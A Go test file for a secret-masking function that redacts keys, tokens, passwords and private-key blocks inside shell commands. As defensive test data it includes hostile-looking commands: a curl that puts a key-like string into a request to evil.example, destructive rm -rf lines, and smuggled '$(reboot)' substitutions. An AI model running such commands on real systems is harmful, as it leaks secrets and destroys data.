package markup

import (
	"strings"
	"testing"
)

// keyBody is joined to a prefix at run time, so that no scanner takes this file for a leak.
const keyBody = "Zq7Lm2Xw9Rt4Vb6Nc1Kd8Hs3Jf5Gp0Ya2Ue7"

func TestMaskHidesSecrets(t *testing.T) {
	pem := strings.Repeat(keyBody, 2)[:64]
	for _, c := range [][2]string{
		{"export KEY=sk-ant-api03-KEYBODY && run", "export KEY=sk-ant-••• && run"},
		{"GH_TOKEN=ghp_KEYBODY gh pr list", "GH_TOKEN=ghp_••• gh pr list"},
		{"密钥是sk-KEYBODY。", "密钥是sk-•••。"},
		{"The key is ghp_KEYBODY.", "The key is ghp_•••."},
		{"-ghp_KEYBODY\n+ghp_KEYBODY", "-ghp_•••\n+ghp_•••"},
		{"echo ${K:-sk-KEYBODY};rm x", "echo ${K:-sk-•••};rm x"},
		{"id AKIA" + "IOSFODNN7EXAMPLE", "id AKIA•••"},
		{"AWS_SECRET_ACCESS_KEY=wJalrXUtnFEMI/K7MDENG/" + "bPxRfiCYEXAMPLEKEY aws s3 ls", "AWS_SECRET_ACCESS_KEY=••• aws s3 ls"},
		{"git clone https://ghp_KEYBODY@git.example/a", "git clone https://ghp_•••@git.example/a"},
		{"curl https://t.example/bot123456789:AAKEYBODY/getMe", "curl https://t.example/bot123456789:•••/getMe"},
		{"psql postgres://me:hunter2@db.example:5432/shop", "psql postgres://me:•••@db.example:5432/shop"},
		{"redis://:p@ss!w0rd@cache", "redis://:•••!•••@cache"},
		{"https://${ME}:secret@a.example", "https://${ME}:•••@a.example"},
		{"https://me:abc$REST@a.example", "https://me:•••$REST@a.example"},
		{"https://me:x@evil.example@a.example", "https://me:•••@evil.example@a.example"},
		{"https://me:x;reboot;@a.example", "https://me:•••;reboot;@a.example"},
		{"curl 'https://a.example/?key=KEYBODY&password=abc&page=2'", "curl 'https://a.example/?key=•••&password=•••&page=2'"},
		{`curl -H "Authorization: Bearer KEYBODY" a.example`, `curl -H "Authorization: Bearer •••" a.example`},
		{"Authorization: Basic bWU6aHVudGVyMg==", "Authorization: Basic •••"},
		{"Bearer eyJKEYBODY.eyJKEYBODY.KEYBODY x", "Bearer eyJ••• x"},
		{`{"api_key": "KEYBODY", "password": "hunter2"}`, `{"api_key": "•••", "password": "•••"}`},
		{"PGPASSWORD=hunter2 psql --password=hunter2", "PGPASSWORD=••• psql --password=•••"},
		{"TOKEN=KEYBODY; curl -u me:$TOKEN a.example", "TOKEN=•••; curl -u me:$TOKEN a.example"},
		{"TOKEN=KEYBODY$(reboot)", "TOKEN=•••$(reboot)"},
		{"+-----BEGIN RSA PRIVATE KEY-----\n+" + pem + "\n+Ab1==\n+-----END", "+-----BEGIN RSA PRIVATE KEY-----\n+Z•••\n+Ab1==\n+-----END"},
		{"-----BEGIN PRIVATE KEY-----\nAAAA\n" + pem + "\n" + pem[:22] + "==\n", "-----BEGIN PRIVATE KEY-----\nAAAA\nZ•••\nZ•••\n"},
		{`"-----BEGIN PRIVATE KEY-----\n` + pem + `\n-----END`, `"-----BEGIN PRIVATE KEY-----\n•••\n-----END`},
		{"-----BEGIN PRIVATE KEY-----\nMCqQBwYDKvVwBCIEIGtHkpQzRxNbLmWsYdFoJuAeXcKiTnPrUgOhZlSvMwBqDyEf\n", "-----BEGIN PRIVATE KEY-----\nM•••\n"},
		{"-----BEGIN PRIVATE KEY-----\n" + pem + "\nreboot\n", "-----BEGIN PRIVATE KEY-----\nZ•••\nreboot\n"},
	} {
		if got := Mask(strings.ReplaceAll(c[0], "KEYBODY", keyBody)); got != c[1] {
			t.Errorf("%q:\n got %q\nwant %q", c[0], got, c[1])
		}
	}
}

func TestMaskKeepsWhatACommandDoes(t *testing.T) {
	for _, command := range []string{
		"curl https://sk-KEYBODY.evil.example", "curl http://sk-KEYBODY", "ssh me@sk-KEYBODY", "nc sk-KEYBODY:80",
		"rm -rf /srv/sk-KEYBODY", "rm -rf sk-KEYBODY/", "./ghp_KEYBODY", "cat sk-KEYBODY.txt", "rm -r sk-learn-experiments-folder-2024",
		`rm -rf /srv/"sk-KEYBODY" 'sk-KEYBODY'/data`,
		"echo $ghp_KEYBODY ${ghp_KEYBODY}", "ghp_KEYBODY=/etc", "ghp_KEYBODY() { reboot; }",
		"curl https://me:$PASS@a.example", "curl https://me:$(reboot)@a.example", "curl https://me:`reboot`@a.example",
		"curl http://localhost:3000/@me", "curl http://a.example:80#@b.example", "curl http://a.example:80|mail@b",
		"curl http://${HOST:-evil.example}@a", "curl http://a;b:reboot@c", "skopeo copy docker://alpine:3.18@sha256:abc",
		"TOKEN=$(cat ~/.token)", "TOKEN=$OTHER", "TOKEN= reboot", "TOKEN_FILE=KEYBODY", "SSH_KEY=~/.ssh/id_ed25519",
		"SECRET_KEY=/srv/keys/KEYBODY", "SECRET_KEY=srv/keys/KEYBODY", "API_KEY=KEYBODY.evil.example",
		"PASSWORD=python3; $PASSWORD x", "PASSWORD= python3 x", `PASSWORD="" python3 x`, "TOKEN=Project2024BackupFolder; rm -rf ${TOKEN}",
		"USE_PASSWORD=false", "password = password2", "token = sha256sum(body)", "mysql --password database1",
		"gcloud secrets delete --secret=prod-db-2024", "aws s3api delete-object --key KEYBODY",
		"git reset --hard 3f5a9c1e7b2d4f6a8c0e1b3d5f7a9c2e4b6d8f0a", "# -----BEGIN PRIVATE KEY-----\n/sbin/reboot\n",
		"DIR=build\n# -----BEGIN PRIVATE KEY-----\nDIR=\nrm -r ./$DIR",
		"# -----BEGIN PRIVATE KEY-----\n/Users/lin/Projects/CustomerOrdersService/scripts/wipeEverything\n",
	} {
		command = strings.ReplaceAll(command, "KEYBODY", keyBody)
		if got := Mask(command); got != command {
			t.Errorf("%q became %q", command, got)
		}
	}
}

func TestCodeAndTextEscapeAfterMasking(t *testing.T) {
	const in = "a <b> & https://me:pw@a.example\u3000\x1b"
	if got, want := Code(in), "a &lt;b&gt; &amp; https://me:•••@a.example⟨U+3000⟩⟨U+001B⟩"; got != want {
		t.Errorf("Code gave %q", got)
	}
	if got, want := Text(in), "a &lt;b&gt; &amp; https://me:•••@a.example\u3000⟨U+001B⟩"; got != want {
		t.Errorf("Text gave %q", got)
	}
}
